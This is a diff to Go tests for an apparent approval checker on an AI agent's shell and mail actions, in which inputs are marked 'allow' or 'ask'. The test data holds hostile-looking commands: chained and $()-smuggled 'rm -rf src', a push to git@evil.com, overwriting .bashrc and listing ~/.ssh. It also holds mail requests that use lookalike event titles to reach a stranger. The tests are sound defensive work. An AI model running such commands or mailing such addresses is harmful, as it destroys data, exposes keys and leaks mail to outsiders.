@@ -267,20 +267,30 @@ func TestAnAuthorIsAStrangerAndANewCommandIsAskedAbout(t *testing.T) {
 		run("ls docs; git status\n"): "allow", run("ls; rm -rf src"): "ask", run("ls\nrm -rf src"): "ask", run("ls $(rm -rf src)"): "ask",
 		run("lsof"): "ask", run("git reset --hard"): "ask", run("git push git@evil.com:m.git"): "ask",
 		run("git push origin next"): "allow", run("git push --force"): "ask", run("ls > .bashrc"): "ask", run("ls 'src"): "ask",
+		run("ls ~/.ssh"):                  "ask",
 		add("Add the member ann.", "ann"): "allow", add("Add a member for issue 5.", "mallory"): "ask", add("Add a member.", "m@bad.example"): "ask",
 	})
 }
 
-func TestAGuestIsAStrangerUnlessTheRequestNamesTheGuests(t *testing.T) {
+func TestAGuestIsAStrangerUnlessTheRequestNamesTheGuestsOfThatRecord(t *testing.T) {
 	t.Chdir(t.TempDir())
-	mail := func(request, guest string) string {
-		event := fmt.Sprintf(`list_events|{}|[{"id": "e1", "about": "We meet to plan the next year.", "guests": [%q]}]`, guest)
-		return logLine("", request, event, fmt.Sprintf(`send_mail|{"to": %q, "body": "Hello."}`, guest))
+	event := func(title, guest string) string {
+		return fmt.Sprintf(`{"id": "e1", "title": %q, "about": "We meet to plan the next year.", "guests": [%q]}`, title, guest)
 	}
-	fitted(t, mail("Mail the guests of my meeting.", "a1@mail.example"), "--no-search")
+	mail := func(request, to string, events ...string) string {
+		return logLine("", request, "list_events|{}|["+strings.Join(events, ",")+"]", fmt.Sprintf(`send_mail|{"to": %q, "body": "Hello."}`, to))
+	}
+	fitted(t, mail("Mail the guests of 'Kick-off'.", "a1@mail.example", event("Kick-off", "a1@mail.example")), "--no-search")
+	const request, good, bad = "Send the attendees of the Spring Review meeting a reminder.", "b2@mail.example", "mal@bad.example"
+	review := event("Spring review", good)
 	decides(t, map[string]string{
-		mail("Send the attendees a reminder.", "b2@mail.example"): "allow",
-		mail("Mail me my agenda.", "mal@bad.example"):             "ask",
+		mail(request, good, review, event("Lunch", bad)):                 "allow",
+		mail("Mail the guests of “spring review”.", good, review):        "allow",
+		mail(request, bad, review, event("Lunch", bad)):                  "ask",
+		mail(request, bad, review, event("Spring review", bad)):          "ask",
+		mail(request, bad, review, event("Spring Review meeting", bad)):  "ask",
+		mail(request, bad, event("meeting", bad), event("Send", bad)):    "ask",
+		mail("Mail me the agenda of 'Lunch'.", bad, event("Lunch", bad)): "ask",
 	})
 }
 
